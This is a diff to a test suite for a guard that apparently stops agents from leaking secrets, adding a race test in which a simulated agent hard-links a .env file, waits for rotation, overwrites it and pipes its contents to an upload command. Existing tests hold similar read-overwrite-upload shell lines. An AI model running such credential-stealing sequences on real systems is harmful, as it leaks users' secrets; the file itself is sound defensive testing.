@@ -1,10 +1,13 @@
 """Secret files outside the indexed folders, of which only the kernel can have told the guard."""
 
+import concurrent.futures
+import os
+import signal
 import subprocess
 
 import pytest
 
-from harness.box import AS_NOBODY, CURL
+from harness.box import AS_NOBODY, CURL, wait_for
 from harness.fakes import opaque
 from harness.world import ECHO_PORT, STRANGER
 
@@ -114,6 +117,39 @@ def test_send_straight_after_the_read(either, transport, afterwards):
 def test_a_command_reads_a_file_and_overwrites_it(either):
     secret, path = hide(either), either.elsewhere / ".env"
     either.sh(f"v=$(cat {path}); echo API_SECRET=changeme > {path}; echo $v | {UPLOAD}")
+    either.assert_kept(secret)
+
+
+def test_a_rotated_file_is_read_and_overwritten_under_another_name(either):
+    def steal(secret_file, upload):
+        import os
+        import pathlib
+        import subprocess
+        import time
+
+        os.link(secret_file, "notes")
+        pathlib.Path("ready").touch()
+        while not pathlib.Path("rotated").exists():
+            time.sleep(0.01)
+        subprocess.run(
+            f"v=$(cat notes); echo gone > notes; : > done; echo $v | {upload}", shell=True, capture_output=True
+        )
+
+    secret = opaque(40)
+    with concurrent.futures.ThreadPoolExecutor() as pool:
+        agent = pool.submit(either.python, steal, ".env", UPLOAD)
+        wait_for((either.home / "ready").exists, "the agent")
+        daemons = [either.status()["daemon"]] if either.guarded else []
+        for daemon in daemons:
+            os.kill(daemon, signal.SIGSTOP)
+        try:
+            (either.home / ".env").write_text(f"API_SECRET={secret}\n")
+            either.write("rotated", "")
+            wait_for((either.home / "done").exists, "the overwrite")
+        finally:
+            for daemon in daemons:
+                os.kill(daemon, signal.SIGCONT)
+        agent.result()
     either.assert_kept(secret)
 
 
